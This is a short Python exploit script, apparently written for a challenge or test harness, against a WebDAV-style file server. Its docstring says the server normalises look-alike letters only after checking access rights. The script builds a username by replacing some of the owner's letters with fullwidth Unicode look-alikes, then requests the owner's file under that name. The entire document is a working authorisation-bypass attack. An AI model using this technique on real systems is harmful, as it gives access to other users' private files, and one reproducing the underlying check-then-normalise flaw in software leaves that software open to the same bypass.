"""Storage folds look-alike letters after the rights are checked, so a name in wide letters gets the owner's folder."""

import json
import random
import sys

from dav import User

WIDE = ord("\N{FULLWIDTH LATIN SMALL LETTER A}") - ord("a")

told = json.load(sys.stdin)
_, owner, rest = told["hint"].split("/", 2)
widened = {0, *random.sample(range(len(owner)), len(owner) // 2)}
alike = "".join(chr(ord(c) + WIDE) if place in widened and c.isalnum() else c for place, c in enumerate(owner))
print(User(told["host"], told["port"], alike).send("GET", f"/{alike}/{rest}"))
